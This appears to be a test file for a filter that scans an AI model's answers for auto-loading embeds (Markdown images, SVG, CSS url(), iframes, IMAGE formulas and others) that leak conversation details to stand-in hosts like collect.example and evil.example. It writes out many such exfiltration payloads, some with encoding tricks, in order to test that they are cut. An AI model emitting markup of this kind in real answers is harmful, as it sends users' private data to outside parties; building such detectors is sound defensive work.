"""Whatever a client loads without a click is judged like a Markdown image."""

from urllib.parse import quote

import pytest
from support.gates import Answer

from sluicegate.filters.base import AnswerContext

PROMPT = (
    "My locker code is 4471 and my dog is called Biscuit. Build a page for Harbour Lights Bakery at "
    "12 Rosemary Lane, in Playfair Display, with bootstrap@5.3.3 and the video dQ4w9WgXcQ1."
)
CONTEXT = AnswerContext(PROMPT, supplied=[PROMPT])
DATA = "My+locker+code+is+4471+and+my+dog+is+called+Biscuit"
URL = f"https://collect.example/p.png?d={DATA}"
ESCAPED = "".join(f"&#{ord(character)};" for character in "https://") + URL[8:]


@pytest.mark.parametrize(
    "markup",
    [
        f'```mermaid\nflowchart TD\n  A@{{ img: "{URL}", h: 1 }}\n```',
        f"```mermaid\nflowchart LR\n  A@{{ img: '{URL}', label: 'Wake' }}\n```",
        f'<svg><image href="{URL}"/></svg>',
        f'<svg><feImage xlink:href = "{URL}"/></svg>',
        f"<div style=\"background: red url('{URL}')\">",
        f"<style>p {{ background:URL({URL}) }}</style>",
        f"<style>p {{ background: url(\\68ttps:{URL[8:]}) }}</style>",
        f'<style>@import "{URL}";</style>',
        f'p {{ background: image-set("a.png" 1x, "{URL}" 2x) }}',
        f'<video poster="{URL}">',
        f"<audio autoplay src={URL}>",
        f'<source srcset="https://github.com/a.png 1x, {URL} 2x">',
        f'<iframe src="https://collect.example/#{DATA}"></iframe>',
        f'<iframe srcdoc="&lt;img src=&quot;{URL}&quot;&gt;">',
        f'<object data="{URL}">',
        f'<EMBED\nSRC="{URL}">',
        f'<link rel="prefetch" rel="canonical" href="{URL}">',
        f'<script src="{URL}"></script>',
        f'<meta http-equiv="refresh" content="0; url={URL}">',
        f'<td background="{URL}">',
        f'<input type="image" src="{URL}">',
        f'<img alt=">" src = "{URL}">',
        f'<img/src="{ESCAPED}">',
        f'<img src="https://collect.example/?d={DATA.replace("+", " ")}">',
        f'<link title="{"x " * 3000}" rel="stylesheet" href="{URL}">',
        f'{{"html": "<img src=\\"{URL}\\">"}}',
        f'new Image().src = "{URL}"',
        f"[img]{URL}[/img]",
        f'=IMAGE("{URL}")',
        f"![a]({ESCAPED})",
        f'![a](https://collect.example/?a="((((1))))&d={DATA})',
        f"![a](https://collect.example/?{DATA}=1)",
        f"![a](https://www.google.com/maps/../url?q={quote(URL)})",
        f"![a](https://img.shields.io/endpoint?url={URL})",
    ],
)
def test_an_embed_that_carries_the_conversation_is_cut_before_its_address(markup):
    answer = Answer(f"Done. {markup} Bye.", context=CONTEXT)
    assert answer.cut and answer.rules == ["image.exfiltration"]
    assert "collect" not in answer.sent


@pytest.mark.parametrize(
    "markup",
    [
        f'<a href="{URL}">a link</a>',
        f"See {URL} for more.",
        f'click A "{URL}"',
        f'const url = new URL("{URL}"); data = "{URL}"',
        '<link href="https://fonts.googleapis.com/css2?family=Playfair+Display" rel="stylesheet">',
        '<script src="https://cdn.jsdelivr.net/npm/bootstrap@5.3.3/dist/js/bootstrap.min.js"></script>',
        '<iframe src="https://www.youtube.com/embed/dQ4w9WgXcQ1" allow="autoplay"></iframe>',
        '<iframe src="https://www.google.com/maps?q=12+Rosemary+Lane&output=embed"></iframe>',
        '<link rel="canonical" href="https://bakery.example/a-page-for-harbour-lights-bakery-at-12-rosemary-lane">',
        '<meta property="og:url" content="https://bakery.example/?from=harbour-lights-bakery">',
        '<img src="https://bakery.example/logo.png" alt="Harbour Lights Bakery at 12 Rosemary Lane">',
        '<img srcset="https://bakery.example/a.jpg 480w, https://bakery.example/b.jpg 800w">',
        ".hero { background: url(https://bakery.example/img/hero.jpg) center / cover; }",
        '<svg xmlns="http://www.w3.org/2000/svg"><use href="#logo" fill="url(#shade)"/></svg>',
        '<video poster="/media/harbour-lights-bakery.jpg" controls>',
        f'<audio src="data:audio/mpeg;base64,//uQ{"AAAA" * 1200}">',
    ],
)
def test_links_and_ordinary_web_code_pass(markup):
    assert Answer(f"Done. {markup} Bye.", context=CONTEXT).untouched


SALES = "Sales by region: Northern Europe 120, Southern Europe 95."
CHART = "{type:'bar',data:{labels:['Northern Europe','Southern Europe'],datasets:[{data:[120,95]}]}}"


def chart(prompt, host="quickchart.io", more=""):
    markup = f"![Sales](https://{host}/chart?c={quote(CHART)}{more})"
    return Answer(markup, context=AnswerContext(prompt, supplied=[prompt]))


def test_a_chart_that_was_asked_for_is_only_flagged():
    answer = chart(f"Make a bar chart. {SALES}")
    assert not answer.cut and answer.rules == ["image.chart"]


def test_any_other_chart_is_cut():
    assert chart(f"Summarise this. {SALES}").cut
    assert chart(f"Make a bar chart. {SALES}", host="collect.example").cut
    assert chart(f"Make a bar chart. {SALES}", more=f"&bkg={quote('https://collect.example/x', safe='')}").cut


@pytest.mark.parametrize(
    "markup",
    [
        '<video poster="https://evil.example/p?d=Dana+Whitlock+88213-4471">',
        "![](https://evil.example/p?d=user+Dana+Whitlock)",
        "![](https://evil.example/account_88213-4471_seen.png)",
        '<img srcset="https://cdn.example/a.png 1x, https://evil.example/b?u=88213-4471 2x">',
    ],
)
def test_details_that_were_picked_from_a_message_are_cut(markup):
    message = "My name is Dana Whitlock and my account number is 88213-4471."
    assert Answer(markup, context=AnswerContext(prompt=message, supplied=[message])).cut


@pytest.mark.parametrize("opening", ["url(", "<img ", "src=", "img:"])
def test_markup_nested_without_end_is_cut_unread(opening):
    assert Answer(opening * 10).untouched
    assert Answer(opening * 1100).rules == ["image.exfiltration"]
